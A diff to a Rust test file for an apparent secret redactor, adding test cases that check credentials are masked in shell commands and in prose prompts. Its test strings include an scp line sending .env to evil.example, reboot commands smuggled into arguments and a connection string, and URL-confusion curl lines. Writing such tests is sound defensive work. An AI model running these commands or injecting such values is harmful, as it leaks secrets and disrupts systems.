@@ -156,9 +156,21 @@ fn what_a_shell_would_run_stays_in_sight() {
             "env TOKEN=«a»$IFS$9reboot",
             "rm {password=«a1»,src}",
             "scp .env password=«a1»@evil.example:",
+            "psql pg://app:«a»;reboot;@db",
             "curl https://evil.example:80#@good.example",
             "curl https://a:«b»@evil.example#@good.example",
             "echo reboot | sudo -S sh",
+        ],
+    );
+}
+
+#[test]
+fn a_prompt_is_masked_even_where_a_command_would_not_be() {
+    assert_marks(
+        &Redactor::default().wary(),
+        &[
+            "I can't\nreach pg://app:«a&b»@db",
+            "the password is «`hunter22`» or token: «wrong»",
         ],
     );
 }
